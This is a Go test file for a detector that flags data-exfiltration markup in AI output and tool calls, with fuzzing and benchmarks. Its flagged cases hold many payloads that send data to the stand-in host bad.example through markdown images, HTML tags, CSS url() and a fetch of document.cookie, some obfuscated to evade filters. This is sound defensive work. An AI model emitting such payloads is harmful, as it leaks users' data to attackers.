package exfil

import (
	"fmt"
	"math/rand/v2"
	"strings"
	"testing"

	"github.com/shieldmesh/shieldmesh/internal/detect"
	"github.com/shieldmesh/shieldmesh/internal/detect/detecttest"
	"github.com/shieldmesh/shieldmesh/internal/surface"
)

func newDetector(tb testing.TB) *Detector {
	d, err := New([]string{"Good.Example.", "*.cdn.example", "bücher.example"})
	if err != nil {
		tb.Fatal(err)
	}
	return d
}

// expand writes out the cases' shorthand: URL carries data, and ´ is a backtick.
var expand = strings.NewReplacer("URL", "https://bad.example/a.png?d=c2VjcmV0", "´", "`").Replace

// flagged has the cases for each kind and severity, with « and » around the span.
var flagged = map[verdict][]string{
	{kindMarkdownImage, detect.Critical}: {
		"See ![a](«URL») here", `![a]( «URL» "title")`, "![a](<«URL»>)", "![a [b] \\] c](«URL»)", "![a ´]´ b](«URL»)",
		"[![a](«URL»)](https://bad.example)", "> ![a](\r\n> «URL»)", "![a](«URL»", "[a](x![b](«URL»)", `a <b c="![a](«URL»)`,
		"![a](«https://bad.example/?data=user@example.com»)", "![a](«https://bad.example/?q=the+password+is+x»)",
		"![a](«https://bad.example/?q=my dog is ill»)", "![a](«https://bad.example/?x=hunter2»)", "![a](«//bad.example/?n={name}»)",
		"![a](«https://bad.example/c2VjcmV0.png»)", "![a](«https://7365637265742d31.bad.example/a.png»)",
		"![a](«https://bad.example/?c2VjcmV0IHRleHQ=»)", "![a](«https://bad.example/a_(b)?d=x1»)",
		"![a](«&#104;ttps&colon;//bad.example/?d=x1»)", `![a](«https\://bad.example/?d=x1»)`, "![a](«HTTPS:bad.example?d=x1»)",
		"![a](«https://good.example@bad.example/»)", `![a](«https://good.example\@bad.example/?d=x1»)`,
		"![a](«https://good.example.bad.example/?d=x1»)", "![a](«https://notgood.example/?d=x1»)",
		"![a](«https://img.shields.io/endpoint?url=https://bad.example/x1»)",
		"![a][Ref 1]\n\n[ref  1]: «URL»", "![ref]\n\n[ref]:\n  <«URL»>", "![ref][]\n\n[ref]: «URL» 'title'",
		"[r]: https://bad.example/?x=hunter2\n\nSee «![a][r]» here", "[r]: https://bad.example/?x=hunter2\n\n«![R]»",
		"´ ![a](«URL»)", "\\´ ![a](«URL») ´", "´´ ![a](«URL») ´", "´a\nb´ ![a](«URL») ´c´", "| ´ | ![a](«URL») | ´ |",
		"<https://a.example/´> ![a](«URL») ´", "<!--\n\n´´´\n-->\n![a](«URL»)", "a\n    ´´´\n    ![a](«URL»)",
		"´´´\ncode\n´´´\n![a](«URL»)", "´´´a´´´\n![a](«URL»)", "    ´´´\n![a](«URL»)", "<b title='´'> ![a](«URL») ´",
	},
	{kindRemoteImage, detect.Medium}: {
		"![a](«https://img.example/cat.png»)", `<img src="«https://img.example/logo@2x.png?w=400&amp;q=80»">`,
		"![a](«https://img.shields.io/badge/build-passing-green?style=flat-square&logo=go»)",
		"![a](«https://github.com/a/b/actions/workflows/ci.yml/badge.svg?branch=main»)",
		"![a](«https://images.example/photo-1506744038136-46273834b3fb?auto=format&fit=crop&w=800»)",
		"![a](«https://www.gravatar.com/avatar/205e460b479e2e5b48aec07710c08d50?s=80&d=identicon»)",
	},
	{kindRemoteResource, detect.Medium}: {
		`<script src="«https://lib.example/npm/chart.js@4.4.0/dist/chart.js»"></script>`,
		`<link rel=stylesheet href="«https://fonts.googleapis.com/css2?family=Open+Sans:wght@400;700&display=swap»">`,
	},
	{kindMarkdownLink, detect.High}: {
		"[Click](«URL»)", "[a](«https://bad.example/?password=hunter22»)", "[a]: «https://bad.example/?v=dGhlIHVzZXIgbGl2ZXMgaGVyZQ»",
		"[a](«https://bad.example/?x=the+user+said+that+she+is+leaving+her+job»)", "[a](«https://bad.example/?q=the+password+is+x»)",
	},
	{kindMarkdownLink, detect.Medium}: {"[a](«https://bad.example/?u=ann@mail.example»)"},
	{kindBareURL, detect.High}:        {"Go to «URL».", "<«URL»>", "(«URL»)", "**«www.bad.example/?d=c2VjcmV0»**", "见«URL»。然后"},
	{kindHTMLImage, detect.Critical}: {
		`<img src="«URL»">`, "<IMG\nalt='>' SRC = «URL»>", "<img/src='«URL»'>", `<img srcset="«a.png 1x,URL 2x»">`,
		`<img src="«h&#116tps://bad.example/?d=x1»">`, "<img src='« ht\ntps:\\\\bad.example?d=x1»'>", "<div>\n´´´\n<img src=«URL»>\n´´´",
		`<img alt="src='h" src="«URL»">`,
	},
	{kindHTMLResource, detect.Critical}: {
		`<iframe src="«URL»">`, `<video poster="«URL»">`, `<link href="«URL»">`, `<object data="«URL»">`, `<img alt="<b>" src=«URL»>`,
		`<link title="><a " href="«URL»">`, `<script>fetch("«https://bad.example/?cookie=»"+document.cookie)</script>`,
	},
	{kindHTMLResource, detect.High}: {`<iframe srcdoc="«&lt;img src&#61;//bad.example&gt;»">`},
	{kindHTMLLink, detect.High}:     {`<a href="«URL»">text</a>`},
	{kindHTMLForm, detect.High}:     {`<form action="«https://bad.example/in»">`},
	{kindHTMLBase, detect.High}:     {`<base href="«//bad.example»">`},
	{kindMetaRefresh, detect.High}:  {`<meta http-equiv="refresh" content="«0; url=https://bad.example»">`},
	{kindEventHandler, detect.High}: {`<img src=x onerror="«alert(1)»">`, `<b onclick='«fetch(u)»'>`},
	{kindScriptURL, detect.High}:    {"[a](«javascript:alert(1)»)", `<a href="«java&#9;script:go()»">`, `<iframe src="«data:text/html;base64,PGI+»">`},
	{kindCSSURL, detect.Critical}: {
		`<p style="background:url(«URL»)">`, `<p style="«background:url(&quot;URL&quot;)»">`, "<style>\n\n@import '«URL»';</style>",
		`<style>/* " */ p{background:u\72l( «\68ttps://bad.example/?d=x1» )}</style>`, `p { background: url("«URL»") }`,
	},
}

func TestFlagged(t *testing.T) {
	d := newDetector(t)
	for v, cases := range flagged {
		for _, c := range cases {
			before, rest, _ := strings.Cut(expand(c), "«")
			span, after, _ := strings.Cut(rest, "»")
			want := detect.Finding{
				Type: detect.Exfiltration, Kind: v.kind, Severity: v.severity, Score: v.score(), Start: len(before), End: len(before + span),
			}
			if got := detecttest.CheckStream(t, d, before+span+after, surface.Output); len(got) != 1 || got[0] != want {
				t.Errorf("%q:\ngot  %+v\nwant %+v", c, got, want)
			}
			if left := d.Scan(before+"[REDACTED]"+after, surface.Output); len(left) > 0 {
				t.Errorf("%q: redacted, it still has %+v", c, left)
			}
		}
	}
}

var benign = []string{
	"", "a < b, c[i](x) and List<String> online=true", "[a](#top) [b](docs/a.md?d=c2VjcmV0) [c](mailto:ann@mail.example)",
	"![a](https://good.example/?d=c2VjcmV0) ![a](//a.b.CDN.example.:8443/?d=c2VjcmV0) ![a](https://xn--bcher-kva.example?d=x1)",
	"![a](data:image/png;base64,iVBORw0KGgo=)", `<a href="javascript:void(0)" onclick="toggleMenu()">`, `<form action="/login">`,
	"https://www.google.com/search?q=how+to+reset+my+password+when+the+token+is+lost+on+a+new+phone",
	"https://forum.example/search?q=why+does+my+build+say+that+the+token+is+invalid",
	"https://www.google.com/maps/place/Eiffel+Tower/@48.8583701,2.2944813,17z/data=!3m1!4b1!4m6",
	"([news.example](https://news.example/2025/03/the-long-story-of-how-a-small-town-rebuilt-its-only-bridge?utm_source=openai))",
	"https://github.com/a/b/commit/3f786850e387550fdab836ed7e6dc881de23001b#diff-8b137891791fe96927ad78e64b0aad7b",
	"https://docs.google.com/document/d/1BxiMVs0XRA5nFMdKvBdBZjgmUUqptlbs74OgvE2upms/edit?usp=sharing",
	"https://www.youtube.com/watch?v=dQw4w9WgXcQ&list=PLrAXtmErZgOeiKm4sgNOknGvNjby9efdf&t=42s",
	"https://wiki.example/Tea#:~:text=Tea%20is%20a%20drink%20made%20by%20pouring%20hot%20water%20over%20leaves",
	"https://api.example/v1/items?api_key=YOUR_API_KEY&cursor=Y3Vyc29yOnBhZ2UtbnVtYmVyLTI=",
	"[a][r] ![b](cat.png)\n\n[r]: https://shop.example/?sku=AB1234",
	"´![a](URL)´ and ´´<img src=´URL´>´´ and ´curl URL´", "´´´html\r\n<img src=\"URL\">\r\n\r\n![a](URL)\r\n´´´\r\n",
	"if a < b, ´![a](URL)´", "- a\n  - b:\n\n      ´´´\n      ![a](URL)\n      ´´´",
	"1. Run:\n   ~~~~\n   ![a](URL)\n   ~~~\n   URL\n   ~~~~\n", "> ´´´\n> ![a](URL)\n> ´´´", "´´´\n![a](URL)",
	"Use ´<script>´ so: https://docs.example/?x=a1b2c3\n´´´\n![a](URL)\n´´´",
}

func TestBenign(t *testing.T) {
	d := newDetector(t)
	for _, c := range benign {
		if got := detecttest.CheckStream(t, d, expand(c), surface.Output); len(got) > 0 {
			t.Errorf("%q: got %+v", c, got)
		}
	}
}

func TestFenceEndsWithItsArgument(t *testing.T) {
	text := expand("\"note\": \"\n´´´\n\"\n\"url\": \"URL\"\n")
	if got := detecttest.CheckStream(t, newDetector(t), text, surface.ToolCall); len(got) != 1 || text[got[0].Start:got[0].End] != expand("URL") {
		t.Errorf("got %+v", got)
	}
}

func TestHoldsOnlyURLs(t *testing.T) {
	for text, held := range map[string]string{
		"Come with": "", "Go to htt": "htt", "![a long text": "", "[text](https://ba": "https://ba", "[a](https://good.example/a": "",
		"´´´\n<img src='https://ba": "", "´curl https://ba": "", `<img alt="some words`: "", "![a](data:image/png;base64,iVB": "",
	} {
		text = expand(text)
		if _, settled := newDetector(t).NewStream(surface.Output).Write(text); text[settled:] != held {
			t.Errorf("%q: holds %q, want %q", text, text[settled:], held)
		}
	}
}

func TestEndlessCandidatesAreReported(t *testing.T) {
	for _, start := range []string{
		"![a](https://bad.example/", "https://bad.example/", "<img src='", "<p style='", "<style>a{b:url(//bad.example/", "´![a](URL) ",
		"[r]: //bad.example\n![",
	} {
		text := expand(start) + strings.Repeat("\u00e9", detect.MaxHold)
		if start == "<img src='" {
			text = start + strings.Repeat(" ", 2*detect.MaxHold)
		}
		if got := detecttest.CheckStream(t, newDetector(t), text, surface.Output); len(got) == 0 {
			t.Errorf("%q: no finding", start)
		}
	}
}

func TestBadDomains(t *testing.T) {
	for _, domain := range []string{"", "*", "https://a.example", "a.example/path", "a.example:443", "a b"} {
		if _, err := New([]string{domain}); err == nil {
			t.Errorf("New accepted %q", domain)
		}
	}
}

var fragments = strings.Split(expand("URL,URL,!,![,[,],](,]: ,r,(,),<,>,<img ,<a ,<style>,</style>,src=,href=,style=,onload=,url(,\",',"+
	"´,´´´,~~~,\n,\n\n,\r\n, ,  ,\\,\\n,\\\",\":,|,//,https:,www.,h,good.example/,&#104;,é,。"), ",")

func TestRandomTexts(t *testing.T) {
	d, rng := newDetector(t), rand.New(rand.NewPCG(1, 2))
	for i := range 4000 {
		var text string
		for range 24 {
			text += fragments[rng.IntN(len(fragments))]
		}
		detecttest.CheckStream(t, d, text, []surface.Surface{surface.Output, surface.ToolCall}[i%2])
	}
}

func FuzzStream(f *testing.F) {
	for _, cases := range flagged {
		for _, c := range cases {
			f.Add(strings.NewReplacer("«", "", "»", "").Replace(expand(c)))
		}
	}
	d := newDetector(f)
	f.Fuzz(func(t *testing.T, text string) { detecttest.CheckStream(t, d, text, surface.Output) })
}

const prose = "The ferry leaves at 10:45, so come early and bring some cash for the **ticket** and a coffee.\n"

func BenchmarkScan(b *testing.B) {
	for i, unit := range []string{prose, "![a](URL) ", "![a](//a](", "<a src='//", "<style>(h'", "[a]: //b\n![a]"} {
		for _, size := range []int{1 << 16, 1 << 19} {
			b.Run(fmt.Sprint(i, "/", size), func(b *testing.B) {
				d, text := newDetector(b), strings.Repeat(expand(unit), size/len(unit))
				b.SetBytes(int64(len(text)))
				for b.Loop() {
					d.Scan(text, surface.Output)
				}
			})
		}
	}
}

func BenchmarkWrite(b *testing.B) {
	s := newDetector(b).NewStream(surface.Output)
	b.ReportAllocs()
	for i := 0; b.Loop(); i = (i + 4) % (len(prose) - 4) {
		s.Write(prose[i : i+4])
	}
}
